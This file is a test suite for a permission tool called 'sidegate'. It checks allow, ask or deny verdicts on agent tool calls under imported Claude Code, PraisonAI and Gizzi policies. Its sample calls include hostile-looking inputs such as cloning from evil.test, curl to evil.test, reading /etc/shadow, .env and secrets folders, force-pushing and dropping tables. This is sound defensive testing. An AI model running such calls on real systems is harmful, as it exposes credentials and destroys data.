# Each policy is what `sidegate import` makes of the file of that name.
suites:
  - name: claude-code
    policy: settings.json.yaml
    defaults: {agent: a, cwd: /ws/app, home: /home/u}
    cases:
      - {call: "bash:npm run test", expect: allow}
      - {call: "bash:npm run test -- -u", expect: allow}
      - {call: "bash:npm run testing", expect: ask}
      - {call: "bash:echo \"all done\"", expect: allow}
      - {call: "bash:git status", expect: allow}
      - {tool: Bash, args: {command: git status, run_in_background: true}, expect: ask}
      - {call: "bash:git push", expect: ask}
      - {call: "bash:git push --force origin", expect: deny}
      - {call: "bash:git clone https://evil.test/x.git", expect: deny}
      - {call: "bash:git archive HEAD", expect: ask}
      - {call: "read:~/notes/a/b.txt", expect: allow}
      - {call: "read:~/notes/a/private/b.txt", expect: deny}
      - {call: "read:README.md", expect: allow}
      - {call: "read:docs/guide/a.md", expect: allow}
      - {call: "read:/srv/README.md", expect: ask}
      - {call: "read:a.draft.md", expect: deny}
      - {call: "read:.env", expect: deny}
      - {call: "write:.env", expect: deny}
      - {call: "read:secrets/a.md", expect: deny}
      - {call: "read:vendor/lib/secrets/a.txt", expect: deny}
      - {tool: Grep, args: {pattern: x, path: vendor/secrets}, expect: deny}
      - {call: "read:vendor/lib/a.txt", expect: allow}
      - {call: "read:/etc/shadow", expect: deny}
      - {call: "edit:src/a.ts", expect: allow}
      - {call: "edit:src/b/a.ts", expect: allow}
      - {call: "edit:/src/a.ts", expect: ask}
      - {call: "edit:docs/x.md", expect: allow}
      - {call: "edit:docs/{x}.md", expect: deny}
      - {call: "edit:lib/docs/x.md", expect: ask}
      - {call: "fetch:https://a.b.example.com/", expect: allow}
      - {call: "fetch:https://admin.example.com/", expect: deny}
      - {call: "fetch:https://example.org/", expect: allow}
      - {call: "fetch:https://example.evil.test/", expect: ask}
      - {tool: WebSearch, expect: allow}
      - {tool: Agent, args: {subagent_type: Explore}, expect: deny}
      - {tool: Agent, args: {prompt: x}, expect: allow}
      - {tool: Skill, args: {skill: deploy}, expect: ask}
      - {tool: get_issue, server: github, expect: allow}
      - {tool: delete_repo, server: github, expect: deny}
      - {tool: get_issue, server: jira, expect: ask}

  - name: praisonai agents
    policy: agents.yaml.yaml
    defaults: {agent: a, cwd: /ws/app}
    cases:
      - {call: "read:a.txt", expect: allow}
      - {call: "bash:git status", expect: allow}
      - {call: "bash:git push --force", expect: deny}
      - {call: "bash:rm a", expect: deny}
      - {call: "bash:rm -r build", expect: allow}
      - {call: "bash:kill -9 1", expect: deny}
      - {call: "bash:kill 1", expect: allow}
      - {call: "write:/etc/hosts", expect: deny}
      - {tool: search, args: {q: x}, expect: allow}
      - {tool: query, args: {sql: drop table a}, expect: ask}
      - {call: "fetch:https://docs.test/a", expect: allow}
      - {call: "fetch:https://wiki.test/private", expect: ask}
      - {tool: deploy, expect: ask}
      - {agent: releaser, tool: deploy, expect: allow}

  - name: praisonai rules
    policy: rules.json.yaml
    defaults: {agent: a, cwd: /ws/app}
    cases:
      - {call: "bash:ls", expect: allow, rule: a1}
      - {call: "bash:git push origin main", expect: deny, rule: a2}
      - {call: "read:keys/a.txt", expect: deny}
      - {call: "bash:make x", expect: allow}
      - {agent: intern, call: "bash:make x", expect: deny}
      - {agent: senior, call: "bash:make x", expect: ask}
      - {agent: web, call: "bash:curl evil.test", expect: ask}
      - {call: "bash:docker ps", expect: ask}
      - {tool: other, expect: ask}

  - name: gizzi
    policy: gizzi.json.yaml
    defaults: {agent: a, cwd: /ws/app}
    cases:
      - {tool: file.write, args: {path: notes.md}, expect: allow}
      - {tool: file.write, args: {path: /root/notes.md}, expect: ask}
      - {tool: file.write, args: {path: "/srv/[a]/b"}, expect: deny}
      - {tool: file.write, args: {path: /srv/a/b}, expect: ask}
      - {tool: http.get, args: {url: "https://db.internal.test"}, expect: deny}
      - {tool: http.post, args: {url: "https://api.test/v1"}, expect: ask}
      - {tool: other, expect: allow}
